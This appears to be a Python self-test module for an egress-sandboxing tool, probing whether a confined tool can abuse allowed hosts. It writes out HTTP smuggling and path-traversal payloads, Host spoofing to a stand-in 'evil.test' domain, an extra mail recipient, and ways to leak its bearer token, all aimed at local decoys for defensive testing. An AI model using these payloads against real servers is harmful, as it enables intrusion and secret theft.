"""Misuse of the hosts that a tool may reach: HTTP requests, mail and its own token.

The policy opens `GET /open/*` always, and `POST /send` or one mail during a write to a friend.
"""

from socket import AF_INET, SOCK_STREAM
from typing import Any

from flowseal.selftest.decoys import Decoy, Echo, MailServer
from flowseal.selftest.policy import CUSTODIAN_PORT, FRIEND, MAIL_PORT, OTHER_PORT
from flowseal.selftest.trial import Probe, ProbeClass, Run, Skip, Trial, within

_STRANGER = "stranger@evil.test"


def _request(line: str, *headers: str, body: str = "", port: int = CUSTODIAN_PORT) -> str:
    return "\r\n".join((f"{line} HTTP/1.1", f"Host: 127.0.0.1:{port}", *headers, "", body))


def _send(t: Trial, decoy: Decoy, request: str, **how: Any) -> str:
    where: dict[str, Any] = {"family": AF_INET, "kind": SOCK_STREAM, "address": decoy.address}
    text = request.replace("NONCE", t.nonce)
    return t.attempt("send", on="office", text=text, **where, **how)


def _office(t: Trial, port: int = CUSTODIAN_PORT, speaks: type[Decoy] = Decoy) -> Decoy:
    """A custodian that an honest request has been seen to reach."""
    decoy = t.listen(("127.0.0.1", port), speaks=speaks)
    _send(t, decoy, _request("GET /open/honest", port=port))
    if not t.hears(decoy, "/open/honest"):
        raise Skip(f"even an allowed request did not arrive: {t.refusal}")
    return decoy


def _requests(request: str) -> Run:
    """NONCE stands in the part that must not arrive."""

    def run(t: Trial) -> bool:
        decoy = _office(t)
        _send(t, decoy, request)
        return t.hears(decoy)

    return run


def _posts_again(in_one_call: bool) -> Run:
    def run(t: Trial) -> bool:
        decoy = _office(t)
        first, second = (_request("POST /send", f"X-Mark: {mark}") for mark in ("first", "NONCE"))
        _send(t, decoy, first + second * in_one_call, to=FRIEND)
        if not t.hears(decoy, "first"):
            raise Skip("even the write's own request did not arrive")
        if not in_one_call:
            _send(t, decoy, second)
        return within(0.2, lambda: decoy.heard(t.nonce))

    return run


def _token(t: Trial) -> str:
    """What the tool holds: a placeholder, or without a broker the token itself."""
    return t.arrange("variable", on="office", name="TOKEN")


def _sends_token(line: str, *headers: str, port: int = CUSTODIAN_PORT) -> Run:
    def run(t: Trial) -> bool:
        decoy = _office(t, port)
        _send(t, decoy, _request(line, *headers, port=port).replace("TOKEN", _token(t)))
        return t.hears(decoy, t.site.token)

    return run


def _reads_token_back(t: Trial) -> bool:
    decoy = _office(t, speaks=Echo)
    answer = _send(
        t, decoy, _request("GET /open/a", f"Authorization: Bearer {_token(t)}"), to_the_end=True
    )
    if not t.hears(decoy, t.site.token):
        raise Skip("the token did not reach its own host")
    return t.site.token in answer


def _mail(text: str, *recipients: str) -> list[str]:
    envelope = ["MAIL FROM:<me@selftest.test>", *(f"RCPT TO:<{each}>" for each in recipients)]
    return [*envelope, "DATA", f"To: {FRIEND}\r\n\r\n{text}\r\n."]


def _mails(lines: list[str], to: str = FRIEND) -> Run:
    def run(t: Trial) -> bool:
        decoy = t.listen(("127.0.0.1", MAIL_PORT), speaks=MailServer)
        t.server = "mail"
        t.attempt("converse", to=FRIEND, port=MAIL_PORT, lines=["EHLO a", *_mail("honest", FRIEND)])
        if not t.hears(decoy, "honest"):
            raise Skip(f"even honest mail did not arrive: {t.refusal}")
        marked = [line.replace("NONCE", t.nonce) for line in lines]
        t.attempt("converse", to=to, port=MAIL_PORT, lines=["EHLO a", *marked])
        return t.hears(decoy)

    return run


_SMUGGLED = _request("POST /closed/NONCE")
_CHUNKED = "Transfer-Encoding: chunked"
_HTTP = (
    Probe("http-method", "use an unlisted method", _requests(_request("DELETE /open/NONCE"))),
    Probe("http-path", "use an unlisted path", _requests(_request("GET /closed/NONCE"))),
    Probe("http-dot-dot", "climb out of a path", _requests(_request("GET /open/../NONCE"))),
    Probe("http-encoded-dots", "do so encoded", _requests(_request("GET /open/%2e%2E%2fNONCE"))),
    Probe("http-backslash", "do so by a backslash", _requests(_request("GET /open/..\\NONCE"))),
    Probe(
        "http-host",
        "name another site in Host",
        _requests("GET /open/a HTTP/1.1\r\nHost: NONCE.evil.test\r\n\r\n"),
    ),
    Probe(
        "http-two-hosts",
        "send a second Host",
        _requests(_request("GET /open/a", "Host: NONCE.evil.test")),
    ),
    Probe(
        "http-absolute-target",
        "name another site in the target",
        _requests(_request("GET http://NONCE.evil.test/open/a")),
    ),
    Probe(
        "http-length-and-chunks",
        "frame a body in two ways",
        _requests(_request("GET /open/NONCE", "Content-Length: 3", _CHUNKED, body="0\r\n\r\n")),
    ),
    Probe(
        "http-two-lengths",
        "hide a request behind a second length",
        _requests(
            _request("GET /open/a", "Content-Length: 99", "Content-Length: 0", body=_SMUGGLED)
        ),
    ),
    Probe(
        "http-pipelined",
        "send an unlisted request behind a listed one",
        _requests(_request("GET /open/a") + _SMUGGLED),
    ),
    Probe(
        "http-upgrade",
        "ask to switch protocol",
        _requests(_request("GET /open/a", "Connection: Upgrade", "Upgrade: NONCE")),
    ),
    Probe("http-connect", "ask for a tunnel", _requests(_request("CONNECT NONCE.evil.test:443"))),
    Probe(
        "http-method-override",
        "change the method by a header",
        _requests(_request("GET /open/NONCE", "X-HTTP-Method-Override: DELETE")),
    ),
)
_WRITES = (
    Probe("post-in-read", "post during a read", _requests(_request("POST /send", "X-Mark: NONCE"))),
    Probe("post-twice", "post twice in one write", _posts_again(in_one_call=True)),
    Probe("post-after-write", "post again after the write", _posts_again(in_one_call=False)),
    Probe("mail-bcc", "add a recipient to a mail", _mails(_mail("NONCE", FRIEND, _STRANGER))),
    Probe("mail-redirected", "mail somebody else", _mails(_mail("NONCE", _STRANGER))),
    Probe("mail-in-read", "send mail during a read", _mails(_mail("NONCE", FRIEND), to="")),
    Probe(
        "mail-twice",
        "send two mails in one write",
        _mails(_mail("first", FRIEND) + _mail("NONCE", FRIEND)),
    ),
)
_SECRETS = (
    Probe("token-in-environment", "read its own token", lambda t: _token(t) == t.site.token),
    Probe("token-in-path", "have its token put in a URL", _sends_token("GET /open/a?q=TOKEN")),
    Probe(
        "token-in-header",
        "have its token put in an ordinary header",
        _sends_token("GET /open/a", "User-Agent: TOKEN"),
    ),
    Probe(
        "token-other-host",
        "send its token to another of its hosts",
        _sends_token("GET /open/a", "Authorization: Bearer TOKEN", port=OTHER_PORT),
    ),
    Probe("token-echoed", "read its token in a host's answer", _reads_token_back),
    Probe(
        "token-foreign",
        "sign in to somebody else's account",
        _requests(_request("GET /open/a", "Authorization: Bearer NONCE")),
    ),
)
CLASSES = (
    ProbeClass("http-ambiguity", "egress", _HTTP),
    ProbeClass("custodian-writes", "egress", _WRITES),
    ProbeClass("secrets", "egress", _SECRETS),
)
